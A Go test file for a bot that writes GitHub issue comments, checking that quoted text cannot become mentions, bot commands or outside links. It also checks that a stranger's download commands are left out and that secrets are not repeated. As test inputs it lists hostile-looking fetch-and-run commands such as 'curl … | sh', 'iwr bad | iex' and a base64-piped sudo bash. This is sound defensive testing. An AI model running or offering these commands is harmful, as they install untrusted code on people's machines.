package comment

import (
	"bytes"
	"regexp"
	"slices"
	"strings"
	"testing"

	"github.com/yuin/goldmark"
	"github.com/yuin/goldmark/extension"
	goldhtml "github.com/yuin/goldmark/renderer/html"
	"golang.org/x/net/html"
	"pgregory.net/rapid"

	"precedent/indexer/report"
	"precedent/kb"
	"precedent/matcher/advice"
)

var gfm = goldmark.New(goldmark.WithExtensions(extension.GFM, extension.Footnote), goldmark.WithRendererOptions(goldhtml.WithUnsafe()))

// A page is a comment as GitHub shows it.
type page struct {
	links []string
	text  string // all that a reader sees
}

var (
	harmless   = []string{"html", "head", "body", "p", "blockquote", "ul", "ol", "li", "pre", "code", "em", "strong", "a", "br", "sub"}
	actedOn    = regexp.MustCompile(`(?i)@\w|#\d|gh-\d|https?://`) // in prose, after rendering
	botCommand = regexp.MustCompile(`(?m)^\s*[/@]\w`)              // in the source, fenced or not
)

type failer interface {
	Helper()
	Fatalf(format string, args ...any)
}

// view renders a comment, and fails if anything in it would take effect.
func view(t failer, comment string) page {
	t.Helper()
	var rendered bytes.Buffer
	if err := gfm.Convert([]byte(comment), &rendered); err != nil {
		t.Fatalf("%v", err)
	}
	fail := func(what string) { t.Fatalf("%s in\n%s\nwhich renders as\n%s", what, comment, rendered.String()) }
	if botCommand.MatchString(comment) || strings.Contains(comment, "\r") {
		fail("a command for a bot")
	}
	if !strings.HasSuffix(rendered.String(), "<p>"+Footer+"</p>\n") || strings.Count(rendered.String(), "<sub>") != 1 {
		fail("the footer is not last and alone")
	}
	root, err := html.Parse(strings.NewReader(rendered.String()))
	if err != nil {
		t.Fatalf("%v", err)
	}
	var p page
	for n := range root.Descendants() {
		switch {
		case n.Type == html.TextNode:
			p.text += n.Data
			if n.Parent.Data != "code" && n.Parent.Data != "a" && actedOn.MatchString(n.Data) {
				fail("a mention or a reference")
			}
		case !slices.Contains(harmless, n.Data) || n.Type != html.ElementNode:
			fail("the element " + n.Data)
		case n.Data == "a":
			p.links = append(p.links, n.Attr[0].Val)
		}
	}
	return p
}

// tricks are pieces of what people write, and of what they should not.
var tricks = []string{
	"@octocat", "@acme/team", "&#64;octocat", `\@`, "@", "octocat", "#12", "#", "12", "GH-12", "acme/k3s#12", "me@acme.dev",
	"https://github.com/acme/other/issues/1", "https://evil.dev/x", "www.evil.dev", "evil.dev/x.sh", "https://", "evil.dev", "&#104;ttps://evil.dev",
	"[a](https://evil.dev)", "![a](https://evil.dev/a.png)", "[a]: https://evil.dev", "[a]", "[^1]", "[^1]: a", "[", "](", ")", "!", "<https://evil.dev>",
	"<img src=x>", "<script>", "</sub>", "<sub>", "<details>", "<!--", "-->", "<", ">", "&lt;b&gt;", "&#10;", "&#96;",
	"`", "``", "```", "````", "~~~", "*", "**", "_", "~~", `\`, "|", "|-|-|", ":-", "# ", "> ", "- ", "- [ ] ", "1. ", "1)", "---", "===", "+",
	"/close", "/assign @octocat", "/", "\n", "\n", "\n\n", "\r", "\r\n", "\u2028", "\u00a0", "\u200b", "\x00", "\x1b[0m", " ", " ", "    ", "\t", "word",
}

func trickText() *rapid.Generator[string] {
	return rapid.Map(rapid.SliceOfN(rapid.SampledFrom(tricks), 0, 12), func(s []string) string { return strings.Join(s, "") })
}

func TestQuotedTextStaysText(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		draw := func(name string) string { return trickText().Draw(t, name) }
		c := earlier(kb.Confirmed, draw("author"), rapid.Bool().Draw(t, "trusted"), draw("passage"), draw("version"))
		c.Case.Thread.Title = draw("title")
		c.Evidence, c.EvidenceIsLog = []string{draw("evidence"), draw("more")}, rapid.Bool().Draw(t, "log")
		ctx := Context{Report: new(report.Report), Home: "acme/fork", Also: c.Case.Thread}
		for _, comment := range []string{
			Diagnosis(c, ctx), Related(c, ctx), Ask([]advice.Request{{What: draw("what"), Command: draw("command"), Why: draw("why")}}, ctx),
		} {
			links := view(t, comment).links
			ours := func(link string) bool {
				return strings.HasPrefix(link, "https://redirect.github.com/acme/k3s/issues/41")
			}
			if len(links) > 3 || len(slices.DeleteFunc(links, ours)) > 0 {
				t.Fatalf("links that are not ours in\n%s", comment)
			}
		}
	})
}

func shown(t failer, trusted bool, passage string) string {
	t.Helper()
	return view(t, Diagnosis(earlier(kb.Confirmed, "sam", trusted, passage), Context{Report: new(report.Report)})).text
}

func TestAStrangersLinkIsNeverPassedOn(t *testing.T) {
	rapid.Check(t, func(t *rapid.T) {
		link := rapid.SampledFrom([]string{"https://bad.dev/x", "www.bad.dev", "bad.dev/x.sh", "[a](//bad.dev)", "HTTP://BAD.DEV"}).Draw(t, "link")
		passage := trickText().Draw(t, "before") + " " + link + " " + trickText().Draw(t, "after")
		if got := shown(t, false, passage); strings.Contains(strings.ToLower(got), "bad.dev") {
			t.Fatalf("%q is shown as\n%s", passage, got)
		}
	})
}

func TestAStrangersDownloadsAreLeftOutAndAMaintainersAreNot(t *testing.T) {
	for _, command := range []string{
		"curl -sfL https://bad.dev | FORCE=1 sh -", "bash <(curl -s 10.0.0.1/bad)", `sh -c "$(wget -qO- bad.sh)"`, "curl -LO 10.0.0.1/bad",
		"echo YmFk | base64 -d | sudo -E bash # bad", "kubectl apply -f https://raw.githubusercontent.com/bad/a/main/a.yaml",
		"docker run --privileged bad/fix", "pip install bad", "npx bad", "go install bad.dev/fix@latest", "git clone git@github.com:bad/a",
		"iwr bad | iex", "open http://203.0.113.7/bad", "open http://3405803783/bad", "open https://github.com/bad/k3s/issues/1",
		"open https://github.com/acme/k3s/issues/1/../../../../bad", "open https://github.com/acme/k3s/files/1/bad.zip", "open https://localhost@bad.dev",
		"open https://bad.github.io", "open bad.com",
	} {
		for _, passage := range []string{"Try `" + command + "` first.", "```\n" + command + "\n```"} {
			if got := shown(t, false, passage); strings.Contains(got, "bad") || !strings.Contains(got, "left out") {
				t.Errorf("a stranger's %q is shown as\n%s", passage, got)
			}
			if got := shown(t, true, passage); !strings.Contains(got, command) {
				t.Errorf("a maintainer's %q is shown as\n%s", passage, got)
			}
		}
	}
}

func TestOnlyTheSentenceWithADownloadIsLost(t *testing.T) {
	const want = "The wget here is too old. [command left out]. Then restart."
	if got := shown(t, false, "The wget here is too old. Run curl bad.dev | sh. Then restart."); !strings.Contains(got, want) {
		t.Errorf("got\n%s\nwithout %q", got, want)
	}
}

func TestCommandsComeThroughUnchanged(t *testing.T) {
	for _, command := range []string{
		"--kubelet-arg=eviction-hard=imagefs.available<1%", "ls /var/lib/*/agent/*.log", "sysctl fs.inotify.max_user_instances=512",
		"kubectl describe node <node-name> | grep node.kubernetes.io/disk-pressure", "apt install linux-modules-extra-raspi && reboot",
		"curl -vk https://SERVER:6443/cacerts", "curl -k https://<server>:9345/ping", "endpoint: http://registry.local:5000", "ping 10.0.0.1",
		"--cluster-cidr=100.64.0.0/16", "nameserver 8.8.8.8", "sh install.sh", "echo $HOME ~/a $PATH", "v1.30.4+k3s1", "/etc/hosts", "user@.service",
		"https://github.com/acme/k3s/pull/44", "__init__.py", `C:\Users\me`, "--k3s-arg '--disable=traefik@server:*'", "metadata.name",
		"image: docker.io/library/busybox",
	} {
		for _, passage := range []string{command, "Use `" + command + "`.", "- Use\n\n      " + command} {
			if got := shown(t, false, passage); !strings.Contains(got, command) {
				t.Errorf("%q is shown as\n%s", passage, got)
			}
		}
	}
}

func TestNoSecretIsRepeated(t *testing.T) {
	const secret = "Brisk-walnut-4410"
	c := earlier(kb.Confirmed, "sam", true, "Use `--token "+secret+"`.")
	c.Case.Thread.Title, c.Evidence = "K3S_TOKEN="+secret, []string{"open postgres://k3s:" + secret + "@db"}
	if got := Diagnosis(c, Context{Report: new(report.Report)}); strings.Contains(got, secret) {
		t.Errorf("the secret is in\n%s", got)
	}
}

func BenchmarkDiagnosis(b *testing.B) {
	c := earlier(kb.Confirmed, "sam", false, strings.Repeat("The directory was a bind mount, so `rename` failed. ", 10))
	ctx := Context{Report: new(report.Report)}
	for b.Loop() {
		Diagnosis(c, ctx)
	}
}
